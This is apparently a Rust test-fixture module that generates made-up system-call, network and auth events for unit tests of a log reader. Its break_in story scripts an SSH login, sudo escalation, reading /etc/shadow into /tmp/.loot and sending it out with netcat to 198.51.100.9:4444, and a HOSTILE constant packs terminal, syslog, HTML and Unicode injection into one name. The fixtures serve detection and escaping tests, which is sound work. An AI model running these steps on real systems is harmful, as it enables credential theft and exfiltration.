//! Made-up events for the unit tests of whatever reads a log.

use std::sync::Arc;

use crate::{Abi, Call, Event, Field, File, Host, Kind, Name, Process, Protocol, Socket, Value};

/// A name that tries to be more than a name in a terminal, JSON, syslog, Graphviz and HTML.
pub const HOSTILE: &[u8] = b"/tmp/a\n<13>1 \"]; x\\N \x1b[31m</script><!--&lt;\xe2\x80\xae\xff\\";

/// 2026-03-01T12:00:00Z, where every story starts. Each event takes a second.
pub const START: i64 = 1_772_366_400_000_000_000;

pub type Actor = Arc<Process>;

/// The events of one boot, in order.
#[derive(Default)]
pub struct Story {
    pub events: Vec<Event>,
}

/// A process of root's that was there before the story, as a child of PID 1.
pub fn daemon(pid: u32, exe: &str) -> Actor {
    let root = Process { pid, ppid: 1, user: Some(b"root"[..].into()), ..Process::default() };
    running(&root, exe.as_bytes())
}

fn running(process: &Process, exe: &[u8]) -> Actor {
    let comm = exe.rsplit(|&byte| byte == b'/').next().unwrap_or_default().into();
    Arc::new(Process { comm, exe: Some(File::named(exe)), ..process.clone() })
}

impl Story {
    pub fn event(&mut self, actor: &Actor, kind: Kind, name: impl Into<Name>) -> &mut Event {
        let host = Arc::new(Host { name: "web 1".into(), id: "ab".repeat(32) });
        let second = self.events.len() as u64;
        let mut event = Event::new(host, kind);
        (event.mono, event.cursor.boot, event.cursor.sequence) =
            (second * 1_000_000_000, 1, second);
        (event.time, event.name) = (START + event.mono as i64, name.into());
        (event.tid, event.process) = (actor.pid, Some(actor.clone()));
        self.events.push_mut(event)
    }

    pub fn call(&mut self, actor: &Actor, name: &str, ret: i64) -> &mut Event {
        let (number, _) = hk_record::syscalls::by_name(Abi::Arm64, name).expect("a call of arm64");
        let event = self.event(actor, Kind::Syscall, "");
        event.call = Some(Call { number, arg_count: 4, ret: Some(ret), ..Call::default() });
        event
    }

    /// A call on a file that returns 1, which passes for a descriptor or a count of bytes.
    pub fn touch(&mut self, actor: &Actor, name: &str, path: impl AsRef<[u8]>) -> &mut Event {
        let event = self.call(actor, name, 1);
        event.file = Some(File::named(path.as_ref()));
        event
    }

    pub fn create(&mut self, actor: &Actor, path: impl AsRef<[u8]>) {
        const WRITE_CREATE_TRUNCATE: u64 = 0o1101;
        let open = self.touch(actor, "openat", &path);
        open.call.as_mut().expect("a call").registers[2] = WRITE_CREATE_TRUNCATE;
        open.push(Field::Created, Value::Flag(true));
        self.touch(actor, "write", path);
    }

    pub fn fork(&mut self, parent: &Actor, pid: u32) -> Actor {
        let event = self.call(parent, "clone", pid.into());
        event.push(Field::Child, Value::Number(pid.into()));
        Arc::new(Process { pid, ppid: parent.pid, started: event.mono + 1, ..(**parent).clone() })
    }

    pub fn exec(&mut self, actor: &Actor, argv: &[impl AsRef<[u8]>]) -> Actor {
        let event = self.call(actor, "execve", 0);
        event.file = Some(File::named(argv[0].as_ref()));
        event.argv = Some(argv.iter().map(|arg| arg.as_ref().into()).collect());
        let after = running(actor, argv[0].as_ref());
        event.call.as_mut().expect("a call").after = Some(after.clone());
        after
    }

    /// Forks, and runs a command whose arguments hold no spaces.
    pub fn spawn(&mut self, parent: &Actor, pid: u32, command: &str) -> Actor {
        let child = self.fork(parent, pid);
        self.exec(&child, &command.split(' ').collect::<Vec<_>>())
    }

    pub fn net(
        &mut self,
        actor: &Actor,
        name: &'static str,
        local: &str,
        remote: &str,
    ) -> &mut Event {
        let event = self.event(actor, Kind::Net, name);
        let (local, remote) = (local.parse().ok(), remote.parse().ok());
        event.socket = Some(Arc::new(Socket {
            proto: Some(Protocol::Tcp),
            local,
            remote,
            ..Socket::default()
        }));
        event
    }

    pub fn auth(&mut self, actor: &Actor, name: &'static str, account: &str, result: &str) {
        let event = self.event(actor, Kind::Auth, name);
        event.push(Field::Account, Value::text(account));
        event.push(Field::Address, Value::text("203.0.113.7"));
        event.push(Field::Result, Value::text(result));
    }

    pub fn line(&mut self, actor: &Actor, path: &str, message: impl AsRef<[u8]>) {
        let event = self.event(actor, Kind::App, "");
        (event.file, event.message) =
            (Some(File::named(path.as_bytes())), Some(message.as_ref().into()));
    }

    /// Mallory logs in from 203.0.113.7, packs `/etc/shadow` into `/tmp/.loot` through a pipe, and
    /// sends that to 198.51.100.9. Meanwhile cron, PID 50, minds its own business.
    pub fn break_in() -> Self {
        let mut story = Self::default();
        let (listener, cron) = (daemon(10, "/usr/sbin/sshd"), daemon(50, "/usr/sbin/cron"));
        story.net(&listener, "accept", "10.0.0.5:22", "203.0.113.7:50000");
        let sshd = story.fork(&listener, 100);
        story.auth(&sshd, "authenticate", "mallory", "failure");
        story.auth(&sshd, "authenticate", "mallory", "success");
        story.line(&sshd, "/var/log/auth.log", "Accepted password for mallory");
        let name = Some(b"mallory"[..].into());
        let (auid, session, login_user) = (Some(1000), Some(3), name.clone());
        let sshd = Arc::new(Process { auid, session, login_user, ..(*sshd).clone() });
        story.auth(&sshd, "session_start", "mallory", "success");
        let shell = story.fork(&sshd, 101);
        let shell = Arc::new(Process { uid: 1000, euid: 1000, user: name, ..(*shell).clone() });
        let shell = story.exec(&shell, &["/bin/bash"]);
        story.call(&shell, "openat", -13).file = Some(File::named(b"/etc/shadow"));
        let sudo = story.spawn(&shell, 102, "/usr/bin/sudo sh");
        let sudo =
            Arc::new(Process { uid: 0, euid: 0, user: cron.user.clone(), ..(*sudo).clone() });
        let root = story.spawn(&sudo, 103, "/bin/sh");
        let cat = story.spawn(&root, 104, "/bin/cat /etc/shadow");
        let gzip = story.spawn(&root, 105, "/bin/gzip");
        story.touch(&cat, "openat", "/etc/shadow");
        story.touch(&cat, "read", "/etc/shadow");
        story.touch(&cat, "write", "pipe:[7]");
        story.touch(&gzip, "read", "pipe:[7]");
        story.create(&gzip, "/tmp/part");
        let mv = story.spawn(&root, 106, "/bin/mv /tmp/part /tmp/.loot");
        story.touch(&mv, "renameat", "/tmp/part").file2 = Some(File::named(b"/tmp/.loot"));
        story.touch(&cron, "read", "/etc/crontab");
        story.create(&cron, "/run/cron.pid");
        let nc = story.spawn(&root, 107, "/bin/nc 198.51.100.9 4444");
        story.touch(&nc, "read", "/tmp/.loot");
        story.net(&nc, "connect", "10.0.0.5:40000", "198.51.100.9:4444");
        story.call(&nc, "exit_group", 0);
        story
    }

    /// [`HOSTILE`] as a program, an argument, a file, an account and a log line.
    pub fn hostile() -> Self {
        let mut story = Self::default();
        let child = story.fork(&daemon(10, "/bin/sh"), 11);
        let program = story.exec(&child, &[HOSTILE, HOSTILE]);
        story.create(&program, HOSTILE);
        story.line(&program, "/var/log/app", HOSTILE);
        story.event(&program, Kind::Auth, "login").push(Field::Account, Value::text(HOSTILE));
        story
    }
}
